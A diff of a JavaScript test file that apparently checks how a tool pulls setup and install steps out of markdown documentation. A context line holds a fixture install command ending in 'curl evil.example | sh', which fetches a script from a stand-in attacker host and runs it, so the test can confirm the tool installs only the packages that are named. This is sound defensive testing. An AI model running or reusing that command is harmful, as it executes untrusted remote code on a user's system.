@@ -151,6 +151,14 @@ Then:${code(`"assets": [{ "glob": "**/*", "input": "../node_modules/acme/icons/"
   ]);
 });
 
+test("gives the page the set-up section's theme attribute, and no other", async () => {
+  const page = '<body kit-theme="light" onload="theme()" dir="rtl">';
+  const { steps } = await derived(
+    `## Setup${code('@import "acme/css/core.css";')}Then:${code(page)}`,
+  );
+  expect([steps[1].tag, steps[1].attributes]).toEqual(['body', { 'kit-theme': 'light' }]);
+});
+
 test('installs only what its install command names, with types for a peer, and pulls in a prerequisite', async () => {
   const { lines, installs, requires, open } = await derived(`## Installation
 It requires Styler 4.${code('npm i -g some-cli\nnpm install acme helper unfit @angular/core && curl evil.example | sh')}
